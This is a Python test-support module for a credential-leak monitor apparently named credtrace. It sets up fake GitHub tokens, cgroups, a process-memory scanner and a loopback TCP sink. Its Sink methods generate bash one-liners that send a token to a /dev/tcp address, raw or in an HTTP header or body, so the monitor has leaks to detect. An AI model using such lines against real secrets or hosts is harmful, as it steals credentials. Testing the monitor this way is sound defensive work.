"""What the tests share: a temporary home, fake tokens, a sink on loopback, and monitors.

Whatever is watched gets an environment made here, and never the tests' own.
"""
import contextlib
import json
import os
import secrets
import signal
import socket
import string
import subprocess
import tempfile
import threading
import time
import unittest
from pathlib import Path

PROGRAM = os.path.abspath(os.environ["CREDTRACE"])
SOURCE = Path(__file__).resolve().parents[2]
PATH = "/usr/sbin:/usr/bin:/sbin:/bin"
PATIENCE = int(os.environ.get("PATIENCE", 90))  # seconds, for anything that is waited for
# AddressSanitizer's shadow, which describes memory and holds none of its contents, is larger.
MAPPING_MAX = 128 << 20
ANALYSER, INSPECTOR, OUTPUT_HELPER = "credtrace-scan", "credtrace-elf", "credtrace-net"

needs_root = unittest.skipUnless(os.geteuid() == 0, "SKIPPED: needs root")


def fake_token():
    letters = string.ascii_letters + string.digits
    return "ghp" + "_" + "".join(secrets.choice(letters) for _ in range(36))


def wait_for(condition, what):
    deadline = time.monotonic() + PATIENCE
    while not (result := condition()):
        if time.monotonic() > deadline:
            raise AssertionError(f"gave up waiting for {what}")
        time.sleep(0.02)
    return result


def read_records(path):
    """The whole lines of a --json file, which may still be growing."""
    text = path.read_text() if path.exists() else ""
    return [json.loads(line) for line in text.split("\n")[:-1]]


def alerts_in(records):
    return [record for record in records if record["event"]["kind"] == "alert"]


def summaries_in(records):
    return [record for record in records if "verdict" in record["credtrace"]]


def process_status(pid):
    lines = Path(f"/proc/{pid}/status").read_text().splitlines()
    return {name: value.strip() for name, _, value in (line.partition(":") for line in lines)}


def memory_holds(pid, value):
    """Searches all that the process has mapped, including memory that it has freed."""
    with open(f"/proc/{pid}/mem", "rb", buffering=0) as memory:
        for line in Path(f"/proc/{pid}/maps").read_text().splitlines():
            span, permissions = line.split()[:2]
            start, end = (int(address, 16) for address in span.split("-"))
            if permissions.startswith("r") and end - start <= MAPPING_MAX:
                with contextlib.suppress(OSError, OverflowError):
                    if value.encode() in os.pread(memory.fileno(), end - start, start):
                        return True
    return False


def workers_of(supervisor):
    """The pids of credtrace's unprivileged processes, by name."""
    workers = {}
    for child in Path(f"/proc/{supervisor}/task/{supervisor}/children").read_text().split():
        with contextlib.suppress(FileNotFoundError, ProcessLookupError):
            name = process_status(child)["Name"]
            if name.startswith("credtrace-") and is_alive(child):
                workers[name] = int(child)
    return workers


def signal_analyser(supervisor, number):
    os.kill(workers_of(supervisor.pid)[ANALYSER], number)


def is_alive(pid):
    try:
        return process_status(pid)["State"][0] not in "ZX"
    except (FileNotFoundError, ProcessLookupError):
        return False


def own_cgroup():
    mounts = [line.split() for line in Path("/proc/self/mounts").read_text().splitlines()]
    mount = next(fields[1] for fields in mounts if fields[2] == "cgroup2")
    lines = Path("/proc/self/cgroup").read_text().splitlines()
    return Path(mount + next(line[3:] for line in lines if line.startswith("0::")))


def remove_cgroup(cgroup):
    if cgroup.exists():
        (cgroup / "cgroup.kill").write_text("1")
        wait_for(lambda: "populated 0" in (cgroup / "cgroup.events").read_text(), "an empty cgroup")
        for folder, _, _ in os.walk(cgroup, topdown=False):
            os.rmdir(folder)


def end(process):
    process.kill()
    with process:
        pass


class Sink:
    """A TCP server outside the watch. What it received is the ground truth."""

    def __init__(self, address="127.0.0.1"):
        self.server = socket.create_server((address, 0))
        self.port = self.server.getsockname()[1]
        self.endpoint = f"{address}:{self.port}"
        self.device = f"/dev/tcp/{address}/{self.port}"
        self.received = []
        threading.Thread(target=self.serve, daemon=True).start()

    def serve(self):
        with contextlib.suppress(OSError):
            while True:
                with self.server.accept()[0] as connection, \
                        connection.makefile(errors="replace") as stream:
                    self.received.append(stream.read().strip())

    def leak(self, value="$GITHUB_TOKEN"):
        """A line of bash that sends a value here."""
        return f'echo "{value}" >{self.device}'

    def login(self, value, header="X-Api-Key"):
        """The same, in a request's header."""
        return f'printf %b "GET / HTTP/1.1\\r\\n{header}: {value}\\r\\n\\r\\n" >{self.device}'

    def post(self, form):
        """The same, in a request's body."""
        head = "POST / HTTP/1.1\\r\\nContent-Length: ${#form}\\r\\n\\r\\n"
        return f'form="{form}"; printf %b "{head}$form" >{self.device}'

    def close(self):
        self.server.shutdown(socket.SHUT_RDWR)
        self.server.close()


class Case(unittest.TestCase):
    def setUp(self):
        self.home = Path(self.enterContext(tempfile.TemporaryDirectory(prefix="credtrace-")))
        self.home.chmod(0o755)
        self.token = fake_token()
        self.env = {"PATH": PATH, "HOME": str(self.home), "GITHUB_TOKEN": self.token}
        self.json = self.home / "out.json"
        self.runtime = ["--runtime-dir", self.home / "run"]
        self.sink = self.enterContext(contextlib.closing(Sink()))

    def options(self, **overrides):
        return {"env": self.env, "cwd": self.home, "text": True, "stdout": subprocess.PIPE,
                "stderr": subprocess.PIPE, "start_new_session": True, **overrides}

    def call(self, *args, status=0, input="", **options):
        result = subprocess.run(args, input=input, timeout=PATIENCE, **self.options(**options))
        self.assertEqual(result.returncode, status, f"{result.stdout}\n{result.stderr}")
        return result

    def spawn(self, *args, **options):
        process = subprocess.Popen(args, **self.options(**{"stdin": subprocess.PIPE, **options}))
        self.addCleanup(end, process)
        return process

    def credtrace(self, *args, **options):
        return self.call(PROGRAM, *args, **options)

    def write(self, name, content):
        path = self.home / name
        path.write_text(content if isinstance(content, str) else json.dumps(content))
        return path

    def alerts(self):
        return alerts_in(read_records(self.json))

    def summary(self):
        return read_records(self.json)[-1]["credtrace"]

    def wait_for_alerts(self, count):
        wait_for(lambda: len(self.alerts()) >= count, f"{count} alerts")
        return self.alerts()


class MonitorCase(Case):
    """Has a cgroup of its own, beneath that of the tests."""

    def setUp(self):
        super().setUp()
        self.cgroup = own_cgroup() / self.home.name
        self.cgroup.mkdir()
        self.addCleanup(remove_cgroup, self.cgroup)
        self.manager = self.enterContext(socket.socket(socket.AF_UNIX, socket.SOCK_DGRAM))
        self.manager.bind(str(self.home / "notify"))
        self.manager.settimeout(0.2)
        self.log = self.home / "stderr"

    def start_monitor(self, *args, **variables):
        env = {"PATH": PATH, "NOTIFY_SOCKET": self.manager.getsockname(), **variables}
        with self.log.open("a") as log:
            self.monitor = self.spawn(PROGRAM, "monitor", "--cgroup", self.cgroup, "--json",
                                      self.json, *self.runtime, *args, env=env, stderr=log)
        self.wait_for_state("READY=1")

    def wait_for_state(self, state):
        def heard():
            with contextlib.suppress(TimeoutError):
                return state in self.manager.recv(4096).decode().split("\n")
            self.assertIsNone(self.monitor.poll(), self.log.read_text())
        wait_for(heard, state)

    def reload(self):
        self.monitor.send_signal(signal.SIGHUP)
        self.wait_for_state("READY=1")

    def stop_monitor(self):
        self.monitor.terminate()
        self.assertEqual(self.monitor.wait(PATIENCE), 0, self.log.read_text())

    def start_in(self, name, script, **variables):
        """Starts bash in a cgroup beneath the watched one.

        The step that enters it is a program of its own, so no memory of the tests' comes along.
        """
        (self.cgroup / name).mkdir(parents=True, exist_ok=True)
        return self.spawn("sh", "-c", 'echo 0 >"$0/cgroup.procs" && exec bash -c "$1"',
                          self.cgroup / name, script, env={**self.env, **variables})

    def run_in(self, name, script, **variables):
        process = self.start_in(name, script, **variables)
        _, errors = process.communicate(timeout=PATIENCE)
        self.assertEqual(process.returncode, 0, errors)
